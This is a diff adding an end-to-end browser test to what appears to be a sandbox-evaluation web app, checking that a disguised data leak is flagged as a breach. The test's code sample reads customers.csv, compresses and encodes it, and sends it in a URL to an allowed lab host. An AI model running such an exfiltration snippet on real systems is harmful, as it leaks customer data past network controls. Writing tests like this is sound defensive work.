@@ -121,6 +121,21 @@ def test_a_run_can_be_run_again_and_is_in_the_instructors_history(page, open_pag
     expect(instructor.locator("#stdout")).to_contain_text(re.compile("hello", re.IGNORECASE))
 
 
+def test_a_disguised_secret_at_an_allowed_host_is_a_breach_on_every_page(page):
+    code = (
+        "import base64, gzip, urllib.request\n"
+        "packed = base64.urlsafe_b64encode(gzip.compress(open('customers.csv', 'rb').read())).decode()\n"
+        "urllib.request.urlopen('http://docs.lab.test/tidy-csv?q=' + packed)\n"
+    )
+    steps.launch(page, providers=["gvisor"], postures=["defensive"], code=code)
+    expect(page.locator(".takeaways")).to_contain_text("let the task send the customer list to an allowed host.")
+    expect(page.locator(".tile")).to_contain_text("1 breached")
+    steps.open_run(page)
+    expect(page.locator(".radius")).to_contain_text("reached docs.lab.test")
+    page.goto("/history/")
+    expect(page.locator(".history li").first).to_contain_text("1 breached")
+
+
 def test_bad_input_is_named_and_the_code_is_kept(page):
     page.get_by_label("Custom code").check()
     page.locator("#code").fill("print('kept')")
